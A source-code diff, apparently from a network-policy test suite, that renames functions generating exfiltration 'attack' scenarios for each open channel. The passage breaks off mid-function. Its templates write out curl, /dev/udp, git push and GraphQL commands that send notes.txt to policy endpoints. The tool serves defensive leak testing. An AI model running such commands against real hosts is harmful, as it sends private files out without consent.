@@ -4,23 +4,26 @@ use std::collections::{BTreeMap, BTreeSet};
 
 use aee_lang::{Endpoint, Host, Kind, Policy, Protocol, Service, Url, Web, WebRequest};
 
-use crate::suite::{Effect, OPEN_CHANNELS, Party, Scenario, Script, quoted};
+use crate::suite::{Effect, OPEN_CHANNELS, Party, Scenario, Script, shell_quote};
 
 const MAX_ATTACKS: usize = 200;
 const MAX_REQUESTS: usize = 8;
 
 /// With the ports that they need.
 pub fn attacks(policy: &Policy) -> (Vec<Scenario>, Vec<u16>) {
-    let (mut attacks, mut ports, mut seen) = (BTreeMap::new(), BTreeSet::new(), BTreeMap::<_, usize>::new());
+    let (mut attacks, mut ports, mut channels_per_rule) =
+        (BTreeMap::new(), BTreeSet::new(), BTreeMap::<_, usize>::new());
     for channel in aee_compiler::channels(policy) {
         // A rule's channels come in the order of its targets.
-        let index =
-            *seen.entry(std::ptr::from_ref(channel.rule)).and_modify(|count| *count += 1).or_default();
+        let index = *channels_per_rule
+            .entry(std::ptr::from_ref(channel.rule))
+            .and_modify(|count| *count += 1)
+            .or_default();
         let attempt = match &channel.rule.kind {
             Kind::Connect { protocol, endpoints } => {
-                endpoints.list.get(index).map(|end| connection(*protocol, end.example()))
+                endpoints.list.get(index).map(|endpoint| connection_attack(*protocol, endpoint.example()))
             }
-            Kind::Web(web) => web.urls.list.get(index).and_then(|url| request(web, url)),
+            Kind::Web(web) => web.urls.list.get(index).and_then(|url| web_attack(web, url)),
             _ => None,
         };
         let Some((action, endpoint, text)) = attempt.filter(|_| channel.open) else { continue };
@@ -44,18 +47,19 @@ pub fn attacks(policy: &Policy) -> (Vec<Scenario>, Vec<u16>) {
             breach: Some(Effect::Reaches(
                 endpoint.host.to_string().try_into().unwrap_or(Party("stranger".to_owned())),
             )),
-            ..Scenario::on_host(String::new())
+            ..Scenario::host_only(String::new())
         };
         attacks.insert(name, attack);
     }
     (attacks.into_values().collect(), ports.into_iter().collect())
 }
 
-fn connection(protocol: Protocol, endpoint: Endpoint) -> (String, Endpoint, String) {
+fn connection_attack(protocol: Protocol, endpoint: Endpoint) -> (String, Endpoint, String) {
     let (host, port) = (endpoint.host.to_string(), endpoint.ports.first);
     match protocol {
         Protocol::Tcp => {
-            let text = format!("curl -k -d @notes.txt {}", quoted(&format!("https://{host}:{port}/drop")));
+            let text =
+                format!("curl -k -d @notes.txt {}", shell_quote(&format!("https://{host}:{port}/drop")));
             ("connect".to_owned(), endpoint, text)
         }
         Protocol::Udp => {
@@ -63,38 +67,41 @@ fn connection(protocol: Protocol, endpoint: Endpoint) -> (String, Endpoint, Stri
             (
                 "connect udp".to_owned(),
                 endpoint,
-                format!("cat notes.txt >/dev/udp/{}/{port}; sleep 0.5", quoted(&host)),
+                format!("cat notes.txt >/dev/udp/{}/{port}; sleep 0.5", shell_quote(&host)),
             )
         }
     }
 }
 
-fn request(web: &Web, url: &Url) -> Option<(String, Endpoint, String)> {
+fn web_attack(web: &Web, url: &Url) -> Option<(String, Endpoint, String)> {
     let mut examples = web.examples(url);
     examples.retain(|example| example.verb != "query");
-    let commands: Vec<_> = examples.iter().take(MAX_REQUESTS).map(|example| command(web, example)).collect();
+    let commands: Vec<_> =
+        examples.iter().take(MAX_REQUESTS).map(|example| request_command(web, example)).collect();
     Some((web.action(), examples.first()?.url.endpoint.clone(), commands.join("\n")))
 }
 
-fn command(web: &Web, example: &WebRequest) -> String {
-    let (url, name) =
-        (quoted(&example.url.address()), example.name.as_ref().map(|name| name.text()).unwrap_or_default());
+fn request_command(web: &Web, example: &WebRequest) -> String {
+    let (url, name) = (
+        shell_quote(&example.url.address()),
+        example.name.as_ref().map(|name| name.text()).unwrap_or_default(),
+    );
     match (web.service, example.verb) {
         (Service::GitPush, _) => format!(
             "git=(git -C \"$scratch\" -c core.compression=0 -c user.name=A -c user.email=a@lab.test)\n\
              \"${{git[@]}}\" init -q && \"${{git[@]}}\" commit -q --allow-empty -m \"$(<notes.txt)\"\n\
              \"${{git[@]}}\" push -f {url} HEAD:{}",
-            quoted(&name)
+            shell_quote(&name)
         ),
         (Service::Graphql, _) => {
-            let start = quoted(&format!(r#"{{"query": "mutation {{ {name}(input: {{body: \""#));
+            let start = shell_quote(&format!(r#"{{"query": "mutation {{ {name}(input: {{body: \""#));
             format!(
                 r#"curl -H 'Content-Type: application/json' -d {start}"$(<notes.txt)"'\"}}) {{ id }} }}"}}' {url}"#
             )
         }
         _ if let Some((url, body)) = example.post("CONTENTS") => {
-            let body = body.split("CONTENTS").map(quoted).collect::<Vec<_>>().join("\"$(<notes.txt)\"");
-            format!("curl -H 'Content-Type: application/json' -d {body} {}", quoted(&url))
+            let body = body.split("CONTENTS").map(shell_quote).collect::<Vec<_>>().join("\"$(<notes.txt)\"");
+            format!("curl -H 'Content-Type: application/json' -d {body} {}", shell_quote(&url))
         }
         (_, "WEBSOCKET") => format!(
             "curl --http1.1 -H 'Connection: Upgrade' -H 'Upgrade: websocket' -H 'Sec-WebSocket-Version: 13' \\\n  \
